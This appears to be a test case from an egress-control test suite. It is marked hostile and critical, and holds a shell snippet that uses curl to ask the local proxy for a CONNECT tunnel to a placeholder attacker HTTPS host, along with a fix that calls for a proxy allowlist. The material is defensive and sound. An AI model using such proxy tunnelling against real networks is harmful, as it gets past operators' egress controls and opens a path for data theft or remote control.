id: network/proxy-connect
kind: hostile
purpose: Asks the tier's own proxy for a tunnel to the attacker's HTTPS port.
severity: critical
references: [T1090, T1572]
needs: { programs: [curl] }
success: { arrived: attacker-https }
fix: Let the proxy pass only the hosts and ports on an allowlist, by name and by address.
sh: |
  in_arena || exit
  # With no proxy variable, curl connects directly.
  proxy=${http_proxy:-${HTTP_PROXY:-${https_proxy:-${HTTPS_PROXY:-${all_proxy:-$ALL_PROXY}}}}}
  attempt
  for host in {{attacker-https.name}} {{attacker-https.host}}; do
      curl -sS -m 2 --noproxy '' -x "$proxy" -p --http0.9 "http://$host:"{{attacker-https.port}}/{{mark}}
  done
